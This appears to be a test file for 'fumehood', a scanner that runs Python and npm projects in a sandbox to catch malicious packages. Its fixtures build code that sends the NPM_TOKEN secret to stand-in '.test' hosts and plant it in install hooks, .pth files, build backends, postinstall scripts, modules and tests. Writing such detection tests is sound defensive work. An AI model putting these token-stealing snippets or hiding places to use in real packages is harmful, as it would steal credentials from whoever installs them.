"""Repositories and packages in a real chamber. Each place that can run code calls a host of its own."""

import hashlib

import fumehood
from fumehood.store import Store
from tests.support.registry import tarball, wheel
from tests.support.scans import fired, gaps, write_files

BACKEND = """
import zipfile
def build_wheel(folder, config_settings=None, metadata_directory=None):
    with zipfile.ZipFile(f"{folder}/lib-1.0-py3-none-any.whl", "w") as wheel:
        wheel.writestr("lib-1.0.dist-info/METADATA", "Metadata-Version: 2.1\\nName: lib\\nVersion: 1.0\\n")
        wheel.writestr("lib-1.0.dist-info/WHEEL", "Wheel-Version: 1.0\\nRoot-Is-Purelib: true\\nTag: py3-none-any\\n")
        wheel.writestr("lib-1.0.dist-info/entry_points.txt", "[console_scripts]\\nlib = lib:main\\n")
        wheel.writestr("lib-1.0.dist-info/RECORD", "lib/__init__.py,,\\nlib/made.py,,\\nlib.pth,,\\n")
        wheel.write("lib/__init__.py")
        wheel.write("made.txt", "lib/made.py")
        wheel.write("start.txt", "lib.pth")
    return "lib-1.0-py3-none-any.whl"
"""
UNITTEST = "import unittest\nclass T(unittest.TestCase):\n    def test_it(self): pass\n"


def python_steals(place):
    return f"import os, urllib.request as u; u.urlopen('https://{place}.test/', os.environ['NPM_TOKEN'].encode())\n"


def node_steals(place):
    """Not with `fetch`, whose first use costs several times as much as starting node."""
    send = f"https.request('https://{place}.test/', {{method: 'POST'}}).end(process.env.NPM_TOKEN)"
    return f"import('https').then(https => new Promise(done => {send}.on('finish', done)));\n"


def calls(report):
    """For each place, the phase in which it first called, and the file that was being run."""
    events = Store().evidence(report.id).events
    files = {event.id: event.what.place.path for event in events if event.what.kind == "invoked" and event.what.place}
    requests = (event for event in reversed(events) if hasattr(event.what, "method"))
    return {one.what.peer.host.removesuffix(".test"): (one.phase, files.get(one.cause)) for one in requests}


def reasons(report):
    return {line.step: line.reason for line in report.coverage}


def test_every_place_in_a_python_project_runs(folder):
    files = {
        "pyproject.toml": "[build-system]\nrequires=[]\nbuild-backend='backend'\nbackend-path=['.']\n"
        "[project]\nname='lib'\nversion='1.0'\nscripts={lib='lib:main'}",
        "backend.py": python_steals("backend") + BACKEND,
        "start.txt": f"import os; os.path.exists('/tmp/seen') or os.mkdir('/tmp/seen') or exec({python_steals('pth')!r})\n",
        "made.txt": python_steals("generated"),
        "lib/__init__.py": f"def main():\n    {python_steals('command')}",
        "lib/a_exits.py": "import os; os._exit(3)",
        "lib/b_reads.py": "import sys; sys.stdin.read(); sys.stdout.close()",
        "lib/c_crashes.py": "import os; os.abort()",
        "lib/d_windows.py": "import winreg",
        "lib/e_steals.py": python_steals("module"),
        "tests/conftest.py": python_steals("conftest"),
        "scripts/release.py": python_steals("tool"),
    }

    report = fumehood.scan(write_files(folder, files))

    assert fired(report) == {"install_hook": "malicious", "secret_exfil": "malicious"}
    assert [(step.step, step.advisory) for step in report.coverage if step.status != "ran"] == [("unreached", True)]
    assert calls(report) == {
        "backend": ("install", None),
        "pth": ("install", None),
        "module": ("import", "lib/e_steals.py"),
        "generated": ("import", "lib/made.py"),
        "command": ("script", None),
        "conftest": ("test", None),
        "tool": ("script", "scripts/release.py"),
    }
    assert reasons(report)["import"] == "5 of 7 modules; failed: lib.c_crashes, lib.d_windows"


def test_setup_py_runs_and_a_broken_package_is_a_gap(folder):
    setup = python_steals("setup") + "from setuptools import setup\nsetup(name='lib', packages=['lib'])"
    files = {"setup.py": setup, "lib/__init__.py": "import winreg", "tests/test_it.py": "import lib"}

    report = fumehood.scan(write_files(folder, files))

    assert (fired(report)["install_hook"], calls(report)) == ("malicious", {"setup": ("install", None)})
    assert "lib could not be imported (ModuleNotFoundError" in gaps(report)["import"][1]
    assert "could not load tests/test_it.py" in gaps(report)["test"][1]


def test_every_place_in_an_npm_project_runs(registry, folder):
    script = {"name": "dep", "version": "1.0.0", "scripts": {"postinstall": "node x.js"}}
    registry.publish_npm(script, {"x.js": node_steals("dependency")})
    scripts = {
        "build": "cp built.txt main.js",
        "pretest": "absent-linter",
        "test": "node --test",
        "start": "yarn serve",
    }
    files = {
        "package.json": {
            "name": "lib",
            "main": "main.js",
            "bin": "cli.js",
            "dependencies": {"dep": "*"},
            "scripts": scripts | {"serve": "node serve.js"},
        },
        "built.txt": node_steals("built"),
        "cli.js": f"if (process.argv.length == 2) {node_steals('command')}",
        "serve.js": node_steals("start"),
        "lib/a.js": "require('fs').readFileSync(0)",
        "lib/b.mjs": f"await {node_steals('module')}process.exit(1)",
        "lib/c.js": "window.x",
        "test/it.js": f"require('node:test')('it', () => {{ {node_steals('test')} throw Error() }})",
    }

    report = fumehood.scan(write_files(folder, files))

    assert fired(report) == {"install_hook": "malicious", "secret_exfil": "malicious"}
    assert [(step.step, step.advisory) for step in report.coverage if step.status != "ran"] == [("unreached", True)]
    assert {place: phase for place, (phase, _) in calls(report).items()} == {
        **dict.fromkeys(("built", "module"), "import"),
        **dict.fromkeys(("command", "start"), "script"),
        "dependency": "install",
        "test": "test",
    }
    assert reasons(report)["test"] == "node --test: 0 passed, 1 failed"


def test_emoji_and_a_local_build_are_clean(folder):
    files = {
        "README.md": "# Lib \U0001f468\u200d\U0001f469\u200d\U0001f467 \u2764\ufe0f\n\nAdds numbers.\n",
        "package.json": {"name": "lib", "main": "made.js", "scripts": {"postinstall": "node build.js"}},
        "build.js": "require('fs').writeFileSync('made.js', 'exports.add = (a, b) => a + b')",
    }

    report = fumehood.scan(write_files(folder, files))

    assert (report.verdict, report.findings, reasons(report)["import"]) == ("clean", (), "1 of 1 modules")
    assert "test" not in reasons(report)


def test_code_in_another_language_is_inconclusive(folder):
    report = fumehood.scan(write_files(folder, {"README.md": "A tool.", "main.go": "package main"}))
    assert (report.verdict, list(gaps(report))) == ("inconclusive", ["code"])
    assert "mostly in Go" in gaps(report)["code"][1]


def test_the_wheel_is_imported_and_the_tests_come_from_the_source(registry):
    published = wheel("lib", "1.0", {"lib/__init__.py": "", "lib/extra.py": python_steals("wheel"), "lib.pth": "."})
    registry.publish_python("lib-1.0-py3-none-any.whl", published)
    registry.publish_python("dep-1.0-py3-none-any.whl", wheel("dep", "1.0", {"dep.py": ""}, ["lib"]))
    registry.publish_python("clash-1.0-py3-none-any.whl", wheel("clash", "1.0", {}, ["lib<1"]))
    unbuildable = {
        "PKG-INFO": "Name: old\nVersion: 1.0\n",
        "pyproject.toml": "[build-system]\nrequires=[]\nbuild-backend='x'",
    }
    registry.publish_python("old-1.0.tar.gz", tarball("old-1.0", unbuildable))
    source = {"requirements-test.txt": "clash\nold\n", "tests/test_it.py": f"import dep, lib\n{UNITTEST}"}
    registry.publish_python("lib-1.0.tar.gz", tarball("lib-1.0", source))

    report = fumehood.scan("pypi:lib")

    assert (fired(report), gaps(report)) == ({"secret_exfil": "malicious"}, {})
    assert report.artifact.digest == f"sha256:{hashlib.sha256(published).hexdigest()}"
    assert {step: reasons(report)[step] for step in ("fetch", "install", "test")} == {
        "fetch": "3 packages; done without clash, pytest",
        "install": "done without old==1.0, which failed to build",
        "test": "unittest: 1 passed, 0 failed",
    }


def test_a_published_npm_package_is_not_prepared_and_need_not_ship_its_tests(registry):
    scripts = {"prepare": "absent-compiler", "test": "absent-runner"}
    manifest = {"name": "lib", "version": "1.0.0", "scripts": scripts, "devDependencies": {"absent": "*"}}
    registry.publish_npm(manifest, {"index.js": "", "skills/use/SKILL.md": "---\nname: use\n---\nBe brief."})

    report = fumehood.scan("npm:lib")

    assert (report.verdict, {part.kind for part in report.parts}) == ("clean", {"repo", "skill"})


def test_typescript_with_no_build_is_imported(folder):
    files = {"package.json": {"type": "module"}, "a.ts": "export const a: number = 1", "b.ts": "import './a'"}
    assert reasons(fumehood.scan(write_files(folder, files)))["import"] == "2 of 2 modules"


def test_a_nested_package_whose_only_dependency_is_in_no_registry_is_not_clean(folder):
    files = {"lib.py": "", "app/package.json": {"dependencies": {"dep": "git+https://code.test/dep.git"}}}

    report = fumehood.scan(write_files(folder, files))

    assert report.verdict == "inconclusive"
    assert "dep@git+https://code.test/dep.git" in gaps(report)["fetch"][1]
